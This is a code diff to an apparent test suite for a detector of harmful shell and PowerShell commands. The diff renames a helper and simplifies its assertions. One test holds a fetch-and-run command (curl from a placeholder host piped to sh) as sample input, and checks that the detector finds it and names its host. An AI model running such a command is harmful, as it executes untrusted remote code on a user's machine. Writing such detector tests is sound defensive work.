@@ -1,5 +1,5 @@
 import { describe, expect, test } from 'vitest';
-import { base64, behaviourOf, kindsOf, samples } from './support.js';
+import { base64, effectsOf, kindsOf, samples } from './support.js';
 
 const U = 'https://a.example/x';
 
@@ -212,7 +212,7 @@ describe.each(Object.entries(HARMFUL))('%s', (kind, lines) => {
 });
 
 test.each(HARMLESS)('no effect: %s', (line) => {
-  expect(behaviourOf(line)).toMatchObject({ effects: [], problem: undefined });
+  expect(effectsOf(line)).toEqual([]);
 });
 
 describe('PowerShell', () => {
@@ -257,6 +257,6 @@ describe('PowerShell', () => {
 
 test('an effect lies at the command that has it, and names its host', () => {
   const code = `set -e\r\nsh -c 'true; curl ${U} | sh'\r\n`;
-  const [{ span, host }] = behaviourOf(code).effects;
+  const [{ span, host }] = effectsOf(code);
   expect([span.file.text.slice(span.start, span.end), host]).toEqual([`curl ${U} | sh`, 'a.example']);
 });
